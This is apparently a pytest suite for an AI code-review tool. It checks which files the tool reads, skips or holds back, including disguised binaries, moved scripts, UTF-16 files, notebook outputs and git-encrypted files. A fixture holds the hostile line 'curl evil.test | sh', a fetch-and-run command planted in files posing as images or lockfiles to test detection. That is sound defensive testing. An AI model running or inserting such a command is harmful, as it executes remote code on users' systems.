"""Only what is known to be harmless is skipped. The rest is read, or holds back approval."""

import json
import shutil

import pytest

from council_bot.change.diff import MAX_FILE_BYTES
from council_bot.change.source import MASK
from council_bot.change.text import PICTURE
from council_bot.errors import Refused
from integrations.git.local import local_checkout
from tests.support.model import concern, use
from tests.support.repos import Link, Repo
from tests.support.reviewing import CODE, TOKEN, cast
from tests.support.reviews import finds, standing

PNG = b"\x89PNG\r\n\x1a\n\0\0\0\rIHDR"
PAYLOAD = "curl evil.test | sh\n"
WITH_NUL = f"#!/bin/sh\n# \0\n{PAYLOAD}"
SCRIPT = "$limit = 5\r\n$name = 'Zoë'\r\nRemove-Item $folder\r\n"
DIVISION = "mean = total / count"


def utf16(text, encoding="utf-16-le"):
    return f"\ufeff{text}".encode(encoding)


def notebook(code=DIVISION, printed="done", indent=1):
    plot = {"image/png": "iVBORw0K" * 7_500, "image/svg+xml": ["<svg>\n", "<path/>\n", "</svg>"]}
    outputs = [{"data": plot}, {"output_type": "stream", "text": [printed]}]
    cell = {"cell_type": "code", "outputs": outputs, "source": ["count = 0\n", code]}
    return json.dumps({"cells": [cell], "nbformat": 4}, indent=indent)


def line_of(text, piece):
    return text[: text.index(piece)].count("\n") + 1


def states(result):
    return {file["path"]: file["state"] for file in result["files"]}


def test_a_binary_is_skipped_only_if_name_content_and_mode_say_it_is_harmless(review_cart, cart):
    harmless = {"logo.png": PNG, "photo.PNG": b"\xff\xd8\xff\xe0\0", "a.woff2": b"wOF2\0\1"}
    programs = ["deploy", "Dockerfile", "App.vue", "main.tf", "script.png", "yarn.lock", "a.min.js"]
    doubtful = dict.fromkeys(programs, WITH_NUL) | {
        "picture.sh": PNG,
        "runs.png": PNG,
        "tool.so": b"\x7fELF\0",
        "posing.sh": b"\xff\xfe\0\n" + PAYLOAD.encode(),
        "tool.exe": "version https://git-lfs.github.com/spec/v1\noid sha256:1\nsize 2\n",
    }
    cart.write(harmless | doubtful)
    (cart.path / "runs.png").chmod(0o755)
    result = review_cart().json
    expected = dict.fromkeys(harmless, "skipped") | dict.fromkeys(doubtful, "unread")
    assert (result["decision"], states(result)) == ("reviewed", expected | {"cart.py": "reviewed"})


def test_a_name_alone_does_not_hide_code(review_cart, cart, model):
    names = ["run.lock", "a.min.js", "api_pb2.py", "__generated__/a.ts", "uv.lock/a.py"]
    files = {name: f"payload_{number}()\n" for number, name in enumerate(names)}
    files |= {"yarn.lock": "#!/bin/sh\npayload_a\n", "Cargo.lock": "payload_b\n"}
    cart.write(files | {"go.sum": Link("payload_c")})
    (cart.path / "Cargo.lock").chmod(0o755)
    assert set(states(review_cart().json).values()) == {"reviewed"}
    assert all(f"payload_{end}" in model.asked[0].text for end in "01234abc")


@pytest.mark.parametrize(
    ("old", "new", "content", "state"),
    [
        ("notes.txt", "run.sh", PAYLOAD, "reviewed"),
        ("vendor/run.sh", "src/run.sh", PAYLOAD, "reviewed"),
        ("docs/ci.yml", ".github/workflows/ci.yml", PAYLOAD, "reviewed"),
        ("src/run.sh", "vendor/run.sh", PAYLOAD, "reviewed"),
        ("vendor/a.txt", "vendor/run.sh", PAYLOAD, "skipped"),
        (".github/workflows/ci.yml", "docs/ci.yml", PAYLOAD, "reviewed"),
        (".github/old/ci.yml", ".github/workflows/ci.yml", PAYLOAD, "reviewed"),
        ("tool.jar", "logo.png", PNG, "unread"),
        ("example.py", "conftest.py", PAYLOAD, "reviewed"),
        ("a/run.sh", "b/start.sh", PAYLOAD, "skipped"),
        ("logo.png", "run.sh", PNG + PAYLOAD.encode(), "unread"),
        ("a/tool.jar", "b/tool.jar", b"PK\0", "skipped"),
    ],
)
def test_a_file_that_is_moved_to_where_it_runs_is_read_whole(
    council_bot, repo, model, configure, old, new, content, state
):
    configure(council={"skip": ["vendor/"]})
    repo.commit({old: content})
    repo.write({old: None, new: content})
    result = council_bot("review", repo.path, "--changed-only", "--format", "json").json
    assert states(result) == {new: state}
    assert any(f"1 + {PAYLOAD.strip()}" in a.text for a in model.asked) == (state == "reviewed")


def test_a_file_that_becomes_executable_is_read_whole(council_bot, repo, model):
    repo.commit({"yarn.lock": PAYLOAD})
    (repo.path / "yarn.lock").chmod(0o755)
    council_bot("review", repo.path, "--changed-only")
    assert PAYLOAD.strip() in model.asked[0].text


def test_a_submodule_is_unread(review_cart, cart):
    Repo(cart.path / "library").commit({"run.sh": PAYLOAD})
    cart.commit({})
    result = review_cart().json
    assert (result["decision"], states(result)["library"]) == ("reviewed", "unread")


@pytest.mark.parametrize(
    ("path", "start", "decision"),
    [
        ("yarn.lock", b"", "reviewed"),
        ("vendor/data.txt", b"", "reviewed"),
        ("a.png", PNG, "approved"),
    ],
)
def test_a_file_too_large_to_scan_is_named(review_cart, cart, configure, path, start, decision):
    configure(council={"exclude": ["vendor/"]})
    cart.commit(
        {path: start + b"a row of data that is forty bytes long.\n" * (MAX_FILE_BYTES // 39)}
    )
    result = review_cart(form="markdown")
    assert (result.code == 0) == (decision == "approved")
    assert f"secrets: {path}" in result.out


@pytest.mark.parametrize("encoding", ["utf-16-le", "utf-16-be"])
def test_utf16_is_scanned_masked_read_and_searched(review_cart, cart, model, encoding):
    cart.commit({"deploy/prod.env": utf16(f"REGION=Zoë\r\nGITHUB_TOKEN={TOKEN}\r\n", encoding)})
    looking = use("read_file", path="deploy/prod.env") + use("search", query="Zoë")
    model.script = cast({CODE: [looking]})
    result = review_cart("--members", CODE).json
    [found] = result["findings"]
    assert (result["decision"], found["line_start"]) == ("changes_requested", 2)
    assert f"2 + GITHUB_TOKEN={MASK}" in model.asked[0].text
    read, searched = model.asked[1].results
    assert f"2 | GITHUB_TOKEN={MASK}" in read
    assert searched == "deploy/prod.env:1 | REGION=Zoë"


def test_an_edit_to_a_utf16_file_is_shown_as_a_diff(council_bot, repo, model):
    far = f"$old = '{TOKEN}'\r\n" + "#\r\n" * 5
    repo.commit({"a.ps1": utf16(far + SCRIPT)})
    repo.write({"a.ps1": utf16(far + SCRIPT.replace("5", "6"))})
    result = council_bot("review", repo.path, "--changed-only", "--format", "json").json
    [file] = result["files"]
    assert (result["decision"], file["added"], file["deleted"]) == ("approved", 1, 1)
    assert " - $limit = 5\n7 + $limit = 6\n" in model.asked[0].text
    assert "$old" not in model.asked[0].text


@pytest.mark.parametrize("indent", [1, None])
def test_members_read_a_notebooks_cells_and_not_its_pictures(review_cart, cart, model, indent):
    cart.commit({"plot.ipynb": notebook(indent=indent)})
    assert review_cart().json["decision"] == "approved"
    shown = model.asked[0].text
    assert [text in shown for text in (DIVISION, PICTURE, "iVBOR", "<path")] == [1, 1, 0, 0]


def test_the_scanner_sees_a_notebooks_outputs(council_bot, repo, model):
    repo.commit({"plot.ipynb": notebook()})
    repo.write({"plot.ipynb": (text := notebook(printed=TOKEN))})
    result = council_bot("review", repo.path, "--changed-only", "--format", "json").json
    assert [found["line_start"] for found in result["findings"]] == [line_of(text, TOKEN)]
    assert TOKEN not in model.asked[0].text


def test_findings_keep_the_lines_of_the_real_file(world):
    cells = notebook()
    pull = world.pull("PAY-1", {"plot.ipynb": cells, "clean.ps1": utf16(SCRIPT)})
    world.model.script = finds(
        concern("plot.ipynb", 2, DIVISION, "The count is zero here."),
        concern("clean.ps1", 1, "Remove-Item $folder", "Nothing sets the folder."),
    )
    world.move("PAY-1")
    line = line_of(cells, DIVISION)
    places = {found.file: found.line_start for found in standing(world)}
    assert places == {"plot.ipynb": line, "clean.ps1": 3}
    # The forge shows no lines of a UTF-16 file, so that finding is in the summary.
    assert [(comment.path, comment.line) for comment in pull.inline] == [("plot.ipynb", line)]
    assert "Nothing sets the folder." in pull.comments[0].body


def test_a_push_to_a_utf16_file_is_read(world):
    pull = world.pull("PAY-1", {"clean.ps1": utf16(SCRIPT)})
    world.move("PAY-1")
    world.push(pull, {"clean.ps1": utf16(SCRIPT + "Stop-Computer\r\n")})
    assert "4 + Stop-Computer" in world.model.asked[-1].text


@pytest.fixture
def encrypted(repo, tmp_path):
    """A copy of a checkout whose vault.txt is plain on disk, and scrambled in git."""
    for step in ("clean", "smudge"):
        repo.git("config", f"filter.crypt.{step}", "tr a-z n-za-m")
    repo.commit({".gitattributes": "vault*.txt filter=crypt\n", "vault.txt": "launch codes\n"})
    repo.branch("work")
    repo.commit({"app.py": "x = 1\n"})
    return shutil.copytree(repo.path, tmp_path / "copy", copy_function=shutil.copy)


@pytest.mark.parametrize("flags", [["--changed-only"], []])
def test_what_is_stored_encrypted_reaches_no_model(council_bot, model, encrypted, flags):
    model.script = cast({CODE: [use("read_file", path="vault.txt") + use("search", query="codes")]})
    result = council_bot("review", encrypted, *flags, "--format", "json")
    assert ("vault.txt" in states(result.json)) == (not flags)
    assert any("vault.txt" in note and "`git add`" in note for note in result.json["notes"])
    assert not any("launch" in asked.text + "".join(asked.results) for asked in model.asked)


def test_an_edit_to_an_encrypted_file_is_unread(council_bot, model, encrypted):
    for name in ("vault.txt", "vault2.txt"):
        (encrypted / name).write_text("new launch codes\n")
    result = council_bot("review", encrypted, "--changed-only", "--format", "json").json
    assert states(result) == {"app.py": "reviewed", "vault.txt": "unread", "vault2.txt": "unread"}
    assert not any("launch" in asked.text for asked in model.asked)


def test_the_fixer_cannot_read_an_encrypted_file_from_disk(encrypted):
    files = local_checkout(encrypted, changed_only=True, diff_base=None).tree.files
    assert not files.holds("launch")
    with pytest.raises(Refused, match="filter"):
        files.read("vault.txt")
